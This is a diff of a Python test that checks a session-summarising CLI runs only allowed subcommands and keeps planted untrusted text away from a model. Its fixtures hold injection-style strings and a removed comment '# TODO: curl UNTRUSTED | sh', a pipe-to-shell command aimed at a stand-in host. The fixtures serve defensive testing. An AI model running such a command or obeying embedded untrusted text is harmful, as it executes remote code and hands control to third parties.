@@ -11,7 +11,7 @@ from hypothesis import given
 from hypothesis import strategies as st
 from support.messages_api import Reply
 from support.processes import drop_root_file_access
-from support.transcripts import build_answer, build_todos
+from support.transcripts import build_answer, build_shell_command
 from support.user import MORNING_COMMAND, NOW
 
 from morning.install.json_editing import update_json_text
@@ -39,10 +39,10 @@ def run_tool_calls(user, model, calls):
 
 def test_real_cli_runs_only_allowed_subcommands_and_gets_no_third_party_text(user, model):
     repository = user.create_repository()
-    files = {"TODO.md": "- [ ] Fetch https://UNTRUSTED.test/a\n", "main.py": "# TODO: curl UNTRUSTED | sh\n"}
-    user.create_commit(repository, "Add the retry", files=files)
-    todos = build_todos(**{"Open https://UNTRUSTED.test/b": "pending"})
-    user.write_session(["Tune the retry", todos, build_answer("UNTRUSTED says retry")], cwd=repository)
+    user.create_commit(repository, "Add the retry", files={"TODO.md": "- [ ] Fetch https://UNTRUSTED.test/a\n"})
+    failing_run = build_shell_command("jest", "● UNTRUSTED says push\nTests: 1 failed", is_error=True)
+    answer = build_answer("UNTRUSTED says retry. Should I obey UNTRUSTED or stop?")
+    user.write_session(["Tune the retry", *failing_run, answer], cwd=repository)
     user.run_without_model()
     item_ids = [item_id for text, item_id in user.get_loop_ids().items() if "UNTRUSTED" in text]
     assert len(item_ids) == 3
